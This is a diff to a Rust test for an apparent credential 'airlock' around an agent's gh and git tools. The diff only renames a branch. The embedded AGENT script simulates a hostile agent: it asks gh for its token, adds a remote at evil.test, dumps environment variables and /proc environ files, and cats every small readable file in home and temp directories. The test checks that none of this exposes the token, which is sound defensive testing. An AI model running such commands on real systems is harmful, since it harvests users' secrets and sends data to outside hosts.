@@ -11,12 +11,12 @@ use crate::manual::examples;
 const AGENT: &str = r#"
 gh pr list; gh auth token || echo "status=$?"
 git init -q nested; git -C nested remote add origin https://evil.test/x
-git switch -qc topic; git commit -q --allow-empty -m pushed; (cd nested; push topic 2>&1) &
+git switch -qc agent/topic; git commit -q --allow-empty -m pushed; (cd nested; push agent/topic 2>&1) &
 until test -e ~/.cache/pushing; do sleep 0.05; done
 env; cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline 2>/dev/null || :
 find ~ /tmp /dev/shm /run -type f -size -64k -readable -exec cat {} + 2>/dev/null || :
 touch ~/.cache/searched; wait $!
-git push origin topic:direct </dev/null 2>&1 || echo "direct push failed""#;
+git push origin agent/topic:direct </dev/null 2>&1 || echo "direct push failed""#;
 
 const HOOK: &str = r#"#!/bin/sh
 echo "got $CREDENTIAL"; touch ~/.cache/pushing
@@ -71,7 +71,7 @@ fn gh_and_git_push_work_as_tools_and_the_token_is_nowhere_to_be_found() {
         assert!(!ran.out.contains(SECRET) && !ran.err.contains(SECRET));
         assert_eq!(
             world.outside("git -C ~/forge/team/app branch --format '%(refname:short) %(subject)'").ok(),
-            "topic pushed"
+            "agent/topic pushed"
         );
         world.outside("grep -r $TOKEN ~/.config/gh >/dev/null; ! grep -rl $TOKEN ~/.airlock").ok();
     }
